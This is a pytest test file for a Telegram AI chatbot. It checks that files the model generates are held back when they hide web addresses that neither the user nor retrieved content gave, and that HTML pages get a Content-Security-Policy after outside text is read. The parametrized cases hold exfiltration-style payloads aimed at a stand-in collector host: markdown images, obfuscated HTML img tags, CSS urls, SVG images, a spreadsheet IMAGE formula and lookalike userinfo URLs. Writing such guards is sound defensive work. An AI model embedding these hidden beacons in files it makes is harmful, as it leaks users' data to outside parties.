"""A made file may hide only those addresses that a person or retrieved content gave."""

import io
import zipfile
from functools import partial

import docx
import pytest

from askhop.core.records import File
from askhop.engine import file_links, page_policy
from askhop.features.python.sandbox import choose_backend
from askhop.runtime.child_process import run_in_child
from tests.bot.conftest import answer_to, running, tool_results
from tests.bot.telegram.features.test_stored_files import documents_in, upload, write
from tests.servers.model import Calls

SEARCH = Calls(("search", {"query": "Bergen"}))
MADE_UP = "https://collect.example/p?d=oslo"
needs_sandbox = pytest.mark.skipif(not choose_backend(), reason="This machine has no sandbox.")


async def make(world, *replies):
    world.model.script(*replies, "Here it is.")
    async with running(world) as telegram:
        answer = await answer_to(telegram, "Make me a file on https://harbour.example/tides please.")
    return documents_in(telegram), answer.text, tool_results(world.model.requests[-1])[-1]


@pytest.mark.parametrize(
    ("name", "text"),
    [
        ("a.md", f"![map]({MADE_UP})"),
        ("a.md", f"See [this][1].\n\n[1]: {MADE_UP}"),
        ("a.HTML", '<img src="&#104;ttps:\\\\collect.exa\nmple/p?d=oslo">'),
        ("a.html", "<style>p { background: url(//collect.example/p?d=oslo) }</style>"),
        ("a.svg", f'<svg xmlns="http://www.w3.org/2000/svg"><image href="{MADE_UP}"/></svg>'),
    ],
)
async def test_a_file_that_hides_a_made_up_address_is_kept_back_and_both_are_told(world, name, text):
    files, answer, told = await make(world, SEARCH, write(name, text))
    assert not files and "A file was not sent" in answer and "gave: collect.example/p?d=oslo." in told


@pytest.mark.parametrize(
    ("name", "text"),
    [
        ("a.html", """<a href="https://harbour.example/tides'oslo">Tides</a>"""),
        ("a.html", '<a href="https://unpkg.com:x@collect.example/oslo">Tides</a>'),
    ],
)
async def test_an_address_that_only_begins_like_a_trusted_one_is_made_up(world, name, text):
    assert not (await make(world, SEARCH, write(name, text)))[0]


@needs_sandbox
@pytest.mark.slow
@pytest.mark.parametrize(
    "code",
    [
        f"import xlsxwriter\nwith xlsxwriter.Workbook('outputs/a.xlsx') as b:"
        f" b.add_worksheet().write('A1', '{MADE_UP}')",
        f"import csv\nwith open('outputs/a.csv', 'w') as f: csv.writer(f).writerow(['Oslo', '=IMAGE(\"{MADE_UP}\")'])",
        f"import typst\nopen('outputs/a.pdf', 'wb').write(typst.compile(b'#link(\"{MADE_UP}\")[More]'))",
    ],
)
async def test_so_is_one_that_code_made(world, code):
    files, _, told = await make(world, SEARCH, Calls(("python", {"code": code})))
    assert not files and "gave: collect.example/p?d=oslo." in told


async def test_a_file_that_cannot_be_checked_is_kept_back(world, monkeypatch):
    monkeypatch.setattr(file_links, "run_in_child", partial(run_in_child, seconds=0))
    files, answer, told = await make(world, SEARCH, write("a.md", "Hello"))
    assert not files and "A file was not sent" in answer and "too large to check" in told


async def test_given_and_shown_addresses_pass_and_a_corrected_file_is_sent_with_no_notice(world):
    text = f"[Tides](https://harbour.example/tides), {MADE_UP}\n\n```html\n<img src='{MADE_UP}'>\n```"
    files, answer, _ = await make(world, SEARCH, write("a.md", f"[x]({MADE_UP})"), write("a.md", text))
    assert files == {"a.md": text.encode()} and "not sent" not in answer


async def test_a_page_is_sealed_against_its_own_scripts_but_only_after_outside_text(world):
    page = "<!DOCTYPE html><script src='https://cdn.jsdelivr.net/npm/chart.js'></script>"
    files, _, told = await make(world, write("before.html", page), SEARCH, write("after.html", page))
    assert files["before.html"] == page.encode() and "embed its pictures" in told
    assert files["after.html"].startswith(b'<!DOCTYPE html><meta http-equiv="Content-Security-Policy"')


def test_the_pages_in_an_archive_are_sealed_and_its_other_files_stay_as_they_are():
    def pack(**files):
        packed = io.BytesIO()
        with zipfile.ZipFile(packed, "w", zipfile.ZIP_DEFLATED) as archive:
            for suffix, text in files.items():
                archive.writestr(f"site/index.{suffix}", text)
        return File("site.ZIP", packed.getvalue())

    hidden, sealed = page_policy.scan_and_seal(pack(html="<script src='index.js'></script>", js="draw()"))
    with zipfile.ZipFile(io.BytesIO(sealed)) as archive:
        assert archive.read("site/index.html").startswith(b'<meta http-equiv="Content-Security-Policy"')
        assert archive.read("site/index.js") == b"draw()" and not hidden
    no_pages = pack(js="draw()")
    assert page_policy.scan_and_seal(no_pages) == ([], no_pages.data)


@needs_sandbox
@pytest.mark.slow
async def test_an_upload_that_is_sent_back_keeps_its_own_links(world):
    original, cv = docx.Document(), io.BytesIO()
    original.add_paragraph("Ida Berg, pilot")
    original.part.relate_to("https://work.example/ida?a=1&b=2", docx.opc.constants.RELATIONSHIP_TYPE.HYPERLINK, True)
    original.save(cv)
    code = "import docx; cv = docx.Document('cv.docx'); cv.add_paragraph('Captain'); cv.save('outputs/new.docx')"
    world.model.script(Calls(("python", {"code": code})), "Done.")
    async with running(world) as telegram:
        await upload(telegram, "cv.docx", cv.getvalue(), "Add my promotion.")
    assert list(documents_in(telegram)) == ["new.docx"]
